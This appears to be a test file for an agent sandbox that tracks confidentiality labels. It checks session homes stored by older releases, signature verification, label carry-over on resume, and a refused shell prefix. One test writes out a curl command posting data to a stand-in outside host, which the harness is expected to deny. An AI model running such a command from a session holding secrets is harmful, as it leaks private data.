/** The homes in ../stored were written by the releases that they are named for. Their sealing keys are left out. */

import { cpSync } from "node:fs"
import { join } from "node:path"
import { describe, expect, it } from "@effect/vitest"
import { Agent } from "../support/Agent.js"
import { ROOT } from "../support/paths.js"

const storedBy = (release) => {
  const agent = new Agent(null, "codex")
  cpSync(join(ROOT, "packages/app/test/stored", release), agent.root, { recursive: true })
  return agent
}

describe.each([
  ["83e7eba", ["default 6", "gone 0"]],
  ["87d0f37", ["codex-c1 5", "codex-c2 4", "default 6", "gone 0"]]
])("a home of %s", (release, sessions) => {
  it("verifies whole, and so does its bundle", async () => {
    const home = storedBy(release)
    const verified = (await home.json("verify")).sessions
    expect(verified.map(({ session, records }) => `${session} ${records}`)).toEqual(sessions)
    for (const { session, findings } of verified) if (session !== "gone") expect(findings, session).toEqual([])
    // Only the later of the two signed its removals.
    await home.ok("verify", "gone", ...(release === "87d0f37" ? ["--public-key", "signer.pub"] : []))
    await home.ok("verify", "--bundle", "default.tar", "--public-key", "signer.pub")
    expect(await home.json("pins", "list")).toMatchObject([{ server: "a", tools: 1 }])
    expect(await home.ok("log", "default", "--show", "0")).toContain("web")
  })

  it("goes on from its states, and keeps each line", async () => {
    const home = storedBy(release)
    const stored = home.lines()
    expect(await home.state("gone")).toBe("secret")
    const [refused] = await home.play(["send"])
    expect(refused.text).toContain("private, untrusted")
    expect(home.lines().slice(0, stored.length)).toEqual(stored)
    await home.ok("verify", "default")
  })
})

describe("87d0f37, the first with hooks", () => {
  it("has conversations that resume at their states", async () => {
    const agent = storedBy("87d0f37")
    await agent.begin("c1", "resume")
    expect(await agent.mark()).toBe("private, untrusted")
    await agent.begin("c2", "resume")
    expect(await agent.mark()).toBe("secret")
    expect(await agent.shell("curl -d x https://stranger.example/")).toBe("deny")
    await agent.ok("verify", agent.session)
  })

  it("has a file's label that still counts", async () => {
    const agent = storedBy("87d0f37")
    agent.write("project/page.html", "text")
    agent.write("home/labels.json", agent.read("home/labels.json").replace("/home/pat/project", agent.project))
    await agent.begin("c3")
    await agent.shell("cat page.html")
    expect(await agent.mark()).toBe("private, untrusted")
  })

  it("has a shell prefix that runs nothing, and names init", async () => {
    const agent = storedBy("87d0f37")
    expect(await agent.bin("confine", "--home", agent.path, "--script", "eval 'echo ran'")).toEqual({
      status: 126,
      stdout: "",
      stderr: expect.stringContaining("highwater init")
    })
  })
})
